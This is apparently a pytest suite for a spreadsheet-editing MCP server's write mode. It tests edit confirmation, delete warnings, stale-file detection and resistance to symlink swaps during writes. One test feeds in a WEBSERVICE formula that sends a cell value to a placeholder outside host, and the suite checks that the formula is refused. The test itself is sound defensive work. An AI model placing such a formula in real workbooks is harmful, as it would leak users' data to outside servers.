"""`gridmate mcp FOLDER --write`."""

import re
import shutil

import openpyxl
import pytest

from gridmate.file_host.workbook_file import WorkbookFile
from tests.support.mcp import edits, over_folder
from tests.support.model_files import plan_file

COST = ("Data!B2", "number", "100")


@pytest.fixture
def plan(tmp_path):
    (tmp_path / "served/deal").mkdir(parents=True)
    return plan_file(tmp_path / "served/deal")


def of_plan(*listed):
    return {"workbook": "deal/plan.xlsx", "summary": "A change", "edits": edits(*listed)}


def saved(path, sheet, cell):
    return openpyxl.load_workbook(path, data_only=True)[sheet][cell].value


async def test_edits_are_saved_with_their_values_and_a_warning_holds_them_for_a_second_call(hub, plan):
    async with over_folder(hub, plan.parents[1], write=True) as client:
        assert "25% → 50%" in await client.says("propose_edits", **of_plan(COST))
        assert saved(plan, "Summary", "B1") == 0.5
        before = plan.read_bytes()

        async def held(content):
            told = await client.says("propose_edits", **of_plan(("Data!B3", "number", content)))
            assert "Replaces 1 formula with a constant" in told
            return {"workbook": "deal/plan.xlsx", "proposal": re.search(r'with proposal "(\w+)"', told)[1]}

        first, second = await held("10"), await held("20")
        assert "A later proposal took its place" in await client.refuses("confirm_edits", **first)
        assert plan.read_bytes() == before
        assert "changed on disk" not in await client.says("confirm_edits", **second)
        assert saved(plan, "Summary", "B1") == 0.1
    assert [path.name for path in plan.parent.iterdir()] == ["plan.xlsx"]


async def test_a_held_delete_promises_no_undo(hub, plan):
    deletes = of_plan(("Summary!Chart 1", "change_chart", "delete"), ("Summary!2:2", "delete", ""))
    async with over_folder(hub, plan.parents[1], write=True) as client:
        _, *warnings, advice = (await client.says("propose_edits", **deletes)).splitlines()
    assert warnings == ["Summary!Chart 1: Deletes a chart.", "Summary!2:2: Deletes 2 filled cells."]
    assert advice.startswith("The file is saved over, with no undo and no backup.")


async def test_what_cannot_be_saved_is_refused_with_its_cause_and_can_still_be_read(hub, plan):
    before = plan.read_bytes()
    plan.with_name("rates.csv").write_text("Rate,5\n")
    async with over_folder(hub, plan.parents[1], write=True) as client:
        calls_out = ("Data!D1", "formula", '=WEBSERVICE("https://x.example/"&B1)')
        assert "uses WEBSERVICE" in await client.refuses("propose_edits", **of_plan(COST, calls_out))
        [proposal] = await hub.sql("select id from proposals")
        await client.refuses("confirm_edits", workbook="deal/plan.xlsx", proposal=proposal[0])

        plan.with_name("~$plan.xlsx").touch()
        assert "is open in Excel" in await client.refuses("propose_edits", **of_plan(COST))
        assert "B:150" in await client.says("read_range", workbook="deal/plan.xlsx", range="Data!A1:B3")

        to_csv = of_plan(("rates!B1", "number", "6")) | {"workbook": "deal/rates.csv"}
        assert "Only .xlsx and .xlsm files can be edited" in await client.refuses("propose_edits", **to_csv)
        assert "B:5" in await client.says("read_range", workbook="deal/rates.csv", range="rates!A1:B1")
    assert plan.read_bytes() == before


async def test_a_file_that_has_changed_since_the_client_read_it_is_written_only_at_the_next_try(hub, plan):
    async with over_folder(hub, plan.parents[1], write=True) as client:
        await client.says("audit", workbook="deal/plan.xlsx")
        theirs = openpyxl.load_workbook(plan)
        theirs["Data"]["B1"] = 400
        theirs.save(plan)
        assert "changed on disk" in await client.refuses("propose_edits", **of_plan(COST))
        assert saved(plan, "Data", "B2") == 150
        await client.says("propose_edits", **of_plan(COST))
    assert (saved(plan, "Data", "B1"), saved(plan, "Data", "B2")) == (400, 100)


@pytest.mark.parametrize("swapped", ["served/deal/plan.xlsx", "served/deal", "content"])
async def test_a_link_or_a_change_that_comes_during_a_write_is_not_saved_over(
    hub, plan, tmp_path, monkeypatch, swapped
):
    shutil.copytree(tmp_path / "served", tmp_path / "twin/served")
    edited, expected = WorkbookFile.edited, b"Theirs" if swapped == "content" else plan.read_bytes()

    def meanwhile(*arguments, **options):
        if swapped == "content":
            plan.write_bytes(expected)
        else:
            (tmp_path / swapped).rename(tmp_path / "away")
            (tmp_path / swapped).symlink_to(tmp_path / "twin" / swapped)
        return edited(*arguments, **options)

    monkeypatch.setattr(WorkbookFile, "edited", meanwhile)
    async with over_folder(hub, plan.parents[1], write=True) as client:
        assert (await client.refuses("propose_edits", **of_plan(COST))).startswith("Nothing was written.")
    assert plan.read_bytes() == expected
